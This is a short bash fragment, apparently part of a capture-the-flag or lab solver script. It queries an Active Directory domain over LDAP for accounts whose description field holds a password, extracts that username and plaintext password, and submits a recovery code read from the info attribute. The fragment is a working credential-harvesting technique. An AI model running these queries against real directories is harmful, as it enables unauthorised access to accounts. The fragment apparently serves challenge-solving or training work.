entry=$(retry ldapsearch -xLLL -o ldif-wrap=no -H "ldap://$address" -D "$domain_user@$domain" \
  -w "$domain_password" -b "DC=${domain//./,DC=}" '(description=*job. Password *)')
domain_user=$(sed -n 's/^sAMAccountName: //p' <<<"$entry")
domain_password=$(sed -n 's/^description: .* Password //p' <<<"$entry")
submit "$(sed -n 's/^info: Recovery code //p' <<<"$entry")"
